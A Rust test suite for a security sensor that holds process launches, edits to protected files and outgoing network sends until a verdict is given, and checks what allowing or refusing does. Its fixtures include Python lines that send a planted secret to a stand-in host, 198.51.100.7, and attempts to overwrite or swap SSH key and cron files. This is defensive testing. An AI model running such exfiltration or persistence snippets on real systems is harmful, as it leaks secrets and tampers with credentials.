//! Holding an act, and what each verdict does to it.

use std::fs;
use std::io::Write;
use std::path::{Path, PathBuf};
use std::process::Child;
use std::time::Duration;

use nix::poll::{PollFd, PollFlags, poll};
use prismor_sensor::capture::Mode;
use prismor_sensor::gate::hold::{Act, Arming, HoldOptions, Holds, Verdict, Whose};

use crate::bench::{Bench, isolated, python, shell};

const EXECS: Arming = Arming { exec: Whose::All, files: false, send: Whose::None };
const FILES: Arming = Arming { exec: Whose::None, files: true, send: Whose::None };
const SENDS: Arming = Arming { exec: Whose::None, files: false, send: Whose::Suspect };
const PATIENT: HoldOptions = HoldOptions { deadline: Duration::from_secs(600), on_timeout: Verdict::Allow };

fn start(bench: &mut Bench, options: HoldOptions) -> Holds {
    Holds::start_with(Path::new(env!("CARGO_BIN_EXE_prismor-sensor")), &mut *bench.capture, options).unwrap()
}

/// Starts an armed session, once the holder has taken every order so far.
fn begin(bench: &mut Bench, holds: &mut Holds, arming: Arming, script: &str) -> Child {
    let (mut child, host) = bench.host();
    holds.arm(host, arming);
    while !fs::read_to_string(format!("/proc/{}/wchan", holder())).unwrap().contains("poll") {
        std::thread::sleep(Duration::from_millis(5));
    }
    write!(child.stdin.take().unwrap(), "exec 2>/dev/null; {script}\ntrue").unwrap();
    child
}

fn holder() -> String {
    let is_holder =
        |pid: &String| fs::read(format!("/proc/{pid}/cmdline")).is_ok_and(|line| line.starts_with(b"prismor-holder"));
    let find = || {
        fs::read_dir("/proc").unwrap().map(|entry| entry.unwrap().file_name().into_string().unwrap()).find(is_holder)
    };
    std::iter::repeat_with(find).flatten().next().unwrap()
}

fn wait_for_news(holds: &Holds) {
    poll(&mut [PollFd::new(holds.readiness(), PollFlags::POLLIN)], 10u8).unwrap();
}

/// Runs a script as an armed session, and returns the acts that were held.
fn judge(
    bench: &mut Bench,
    holds: &mut Holds,
    arming: Arming,
    script: &str,
    mut decide: impl FnMut(&Act) -> Verdict,
) -> Vec<Act> {
    let mut child = begin(bench, holds, arming, script);
    let mut acts = Vec::new();
    while child.try_wait().unwrap().is_none() {
        wait_for_news(holds);
        while let Some(hold) = holds.next() {
            let verdict = decide(&hold.act);
            acts.push(hold.act.clone());
            holds.answer(hold, verdict);
        }
    }
    // The holder takes orders in turn, so it has finished any undoing when it is next idle.
    begin(bench, holds, Arming::default(), "true").wait().unwrap();
    acts
}

fn text(path: &str) -> String {
    fs::read_to_string(path).unwrap_or_else(|_| "absent".into())
}

#[test]
fn an_exec_is_held_once_and_refused_before_it_runs() {
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        shell("printf '#!/bin/sh\necho $1 >>ran\n' >tool; chmod +x tool; ln -s tool alias");
        let decide = |act: &Act| match act {
            Act::Exec { arguments, .. } if arguments.last().is_some_and(|last| last == "bad") => Verdict::Refuse,
            _ => Verdict::Allow,
        };
        let run =
            |word: &str| Act::Exec { program: "/mnt/tool".into(), arguments: vec!["./alias".into(), word.into()] };
        let script = "./alias good; ./alias bad; echo $? >status; /bin/true $(printf %040000d 1)";
        let acts = judge(bench, &mut holds, EXECS, script, decide);
        assert_eq!((&acts[..2], acts.len()), (&[run("good"), run("bad")][..], 3));
        assert_eq!([text("ran"), text("status")], ["good\n", "126\n"]);

        // A new mount namespace has no marks, so the probes stop these.
        let acts = judge(bench, &mut holds, EXECS, "unshare --mount sh -c './alias fine; ./alias bad; true'", decide);
        assert_eq!(acts[2..], [run("fine"), run("bad")]);
        assert_eq!(text("ran"), "good\nfine\n");

        bench.plant("note");
        let suspects = Arming { exec: Whose::Suspect, ..EXECS };
        let acts =
            judge(bench, &mut holds, suspects, "./alias clean; cat note | sh -c 'read line; ./alias bad'", decide);
        assert_eq!((acts, text("ran")), (vec![run("bad")], "good\nfine\nclean\n".into()));

        shell("./alias bad");
        assert_eq!(judge(bench, &mut holds, Arming::default(), "./alias bad", decide), []);
    });
}

#[test]
fn an_inert_program_is_held_once_until_it_is_forgotten() {
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        shell("for name in own linked theirs; do cp /bin/true $name; done; ln linked other; chown 4242 theirs");
        let held_runs = |bench: &mut Bench, holds: &mut Holds, name: &str| {
            judge(bench, holds, EXECS, &format!("./{name}; ./{name} again"), |_| Verdict::AllowAsInert).len()
        };
        assert_eq!(["own", "own", "linked", "theirs"].map(|name| held_runs(bench, &mut holds, name)), [1, 0, 2, 2]);
        holds.forget_inert();
        judge(bench, &mut holds, EXECS, "./own; echo $? >status", |_| Verdict::Refuse);
        assert_eq!(text("status"), "126\n");
    });
}

#[test]
fn execs_are_delayed_only_while_a_suspect_lives() {
    let has_marks = || {
        let mut descriptors = fs::read_dir(format!("/proc/{}/fdinfo", holder())).unwrap();
        descriptors
            .any(|info| fs::read_to_string(info.unwrap().path()).is_ok_and(|info| info.contains("fanotify mnt_id")))
    };
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        let suspects = Arming { exec: Whose::Suspect, ..EXECS };
        bench.plant("note");
        for _ in 0..2 {
            assert_eq!(judge(bench, &mut holds, suspects, "/bin/true", |_| Verdict::Refuse), []);
            assert!(!has_marks());
            // However soon the exec follows the read, it fails with an error, and its process is not killed.
            judge(bench, &mut holds, suspects, "(read line <note; exec /bin/true); echo $? >status", |_| {
                Verdict::Refuse
            });
            assert_eq!(text("status"), "126\n");
            let began = std::time::Instant::now();
            while has_marks() {
                assert!(began.elapsed() < Duration::from_secs(60), "the marks outlast the suspect");
                std::thread::sleep(Duration::from_millis(50));
            }
        }
    });
}

#[test]
fn a_refused_change_leaves_the_file_as_it_was() {
    let attempts = [
        "open('ssh/keys', 'a').write('bad')",
        "open('ssh/keys', 'w').write('bad')",
        "open('door/keys', 'w').write('bad')",
        "open('hard', 'w').write('bad')",
        "os.truncate('ssh/keys', 0)",
        "open('new', 'w').write('bad'); os.rename('new', 'door/../ssh/keys')",
        "open('cron/job', 'w').write('bad')",
        "open('new', 'w').write('bad'); os.link('new', 'cron/job')",
        "os.symlink('../note', 'cron/job')",
    ];
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        bench.plant("note");
        holds.protect(&["/mnt/ssh/keys".into(), "/mnt/cron".into()]);
        shell("mkdir ssh cron; echo old >ssh/keys; ln -s ssh door; ln ssh/keys hard");
        for (round, attempt) in attempts.into_iter().enumerate() {
            let persons = format!("edit {round}");
            fs::write("ssh/keys", &persons).unwrap();
            let script = python(&format!("open('note').read(); {attempt}"));
            let acts = judge(bench, &mut holds, FILES, &script, |_| Verdict::Refuse);
            let path = PathBuf::from(if attempt.contains("cron") { "/mnt/cron/job" } else { "/mnt/ssh/keys" });
            assert_eq!(acts, [Act::Change { path }], "{attempt}");
            assert_eq!([text("ssh/keys"), text("cron/job")], [persons, "absent".into()], "{attempt}");
        }

        let script = python(
            "open('note').read(); open('ssh/keys', 'w').write('fine'); open('ssh/other', 'w'); os.rename('ssh/other', 'keys')",
        );
        assert_eq!(judge(bench, &mut holds, FILES, &script, |_| Verdict::Allow).len(), 1);
        assert_eq!(judge(bench, &mut holds, FILES, "sh -c 'echo more >>ssh/keys'", |_| Verdict::Refuse), []);
        assert_eq!(text("ssh/keys"), "finemore\n");

        let edit_meanwhile = |_: &Act| {
            fs::write("ssh/keys", "later").unwrap();
            Verdict::Refuse
        };
        judge(bench, &mut holds, FILES, &script, edit_meanwhile);
        assert_eq!(text("ssh/keys"), "later");
    });
}

#[test]
fn a_refused_send_sends_nothing() {
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        bench.plant("note");
        shell("echo secret >env");
        let server = std::net::TcpListener::bind("198.51.100.7:80").unwrap();
        server.set_nonblocking(true).unwrap();
        let received =
            || server.accept().map(|(stream, _)| std::io::read_to_string(stream).unwrap()).unwrap_or_default();
        let connect = "c = socket.socket(); c.connect(('198.51.100.7', 80))";
        let upload = python(&format!("open('note').read(); {connect}; c.send(open('env', 'rb').read())"));

        let acts = judge(bench, &mut holds, SENDS, &upload, |_| Verdict::Refuse);
        assert_eq!((acts, received()), (vec![Act::Send { peer: server.local_addr().unwrap() }], String::new()));

        // The connection is allowed, and the secret is read afterwards.
        for send in ["c.send(open('env', 'rb').read())", "os.sendfile(c.fileno(), os.open('env', 0), 0, 7)"] {
            let mut verdicts = [Verdict::Allow].into_iter();
            let script = python(&format!("open('note').read(); {connect}; {send}"));
            let acts = judge(bench, &mut holds, SENDS, &script, |_| verdicts.next().unwrap_or(Verdict::Refuse));
            assert_eq!((acts.len(), received()), (2, String::new()), "{send}");
        }

        let acts = judge(bench, &mut holds, SENDS, &upload, |_| Verdict::AllowAndExempt);
        assert_eq!((acts.len(), received()), (1, "secret\n".into()));

        let closed = python(&format!("open('note').read(); {connect}; c.close(); open('env').read()"));
        assert_eq!(judge(bench, &mut holds, SENDS, &closed, |_| Verdict::Allow).len(), 1);
        let innocent = python(connect);
        assert_eq!(judge(bench, &mut holds, SENDS, &innocent, |_| Verdict::Refuse), []);
        let all = Arming { send: Whose::All, ..SENDS };
        let script = format!("{innocent}; echo $? >status");
        assert_eq!(judge(bench, &mut holds, all, &script, |_| Verdict::Refuse).len(), 1);
        assert_eq!(text("status"), if bench.capture.mode() == Mode::Lsm { "1\n" } else { "137\n" });
    });
}

#[test]
fn a_daemon_that_does_not_answer_hangs_nothing() {
    isolated(|bench| {
        let mut holds = start(bench, HoldOptions { deadline: Duration::from_millis(50), ..PATIENT });
        begin(bench, &mut holds, EXECS, "unshare --mount touch ran").wait().unwrap();
        assert_eq!(text("ran"), "");
        // Nor does a frozen holder.
        shell(&format!("kill -STOP {}; /bin/true", holder()));
        while holds.timeouts() < 2 {
            wait_for_news(&holds);
            holds.next();
        }
    });
}

#[test]
fn a_dead_holder_is_replaced_and_leaves_nothing_stopped() {
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        let mut child = begin(bench, &mut holds, EXECS, "unshare --mount touch ran");
        for kills in [false, true] {
            let hold = std::iter::repeat_with(|| holds.next()).flatten().next().unwrap();
            if kills {
                shell(&format!("kill -KILL {}", holder()));
            } else {
                holds.answer(hold, Verdict::Allow);
            }
        }
        while child.try_wait().unwrap().is_none() {
            wait_for_news(&holds);
            holds.next();
        }
        assert_eq!(text("ran"), "");
        assert_ne!(judge(bench, &mut holds, EXECS, "touch refused", |_| Verdict::Refuse), []);
        assert_eq!(text("refused"), "absent");

        // With no holder, and a daemon that has not noticed, nothing is held.
        let (mut child, host) = bench.host();
        holds.arm(host, EXECS);
        let pid = holder();
        shell(&format!("kill -KILL {pid}; until grep -q zombie /proc/{pid}/status; do sleep .01; done"));
        write!(child.stdin.take().unwrap(), "unshare --mount touch free").unwrap();
        assert!(child.wait().unwrap().success());
    });
}

#[test]
fn a_parent_that_minds_stops_sees_none() {
    isolated(|bench| {
        let mut holds = start(bench, PATIENT);
        bench.plant("note");
        holds.protect(&["/mnt/keys".into()]);
        // As a shell with job control does.
        let script = python(
            "import signal; signal.signal(signal.SIGTTOU, signal.SIG_IGN)
if os.fork() == 0:
    os.setpgid(0, 0); open('note').read(); open('keys', 'ab', 0).write(b' bad'); open('done', 'w'); time.sleep(1); os._exit(0)
open('status', 'w').write(str(os.waitpid(-1, os.WUNTRACED)[1]))",
        );
        for (verdict, status, keys) in [(Verdict::Allow, "0", "old bad"), (Verdict::Refuse, "9", "old")] {
            shell("printf old >keys; rm -f done");
            let once_written = |_: &Act| {
                while !Path::new("done").exists() {
                    std::thread::yield_now();
                }
                verdict
            };
            assert_eq!(judge(bench, &mut holds, FILES, &script, once_written).len(), 1);
            assert_eq!([text("status"), text("keys")], [status, keys]);
        }
    });
}
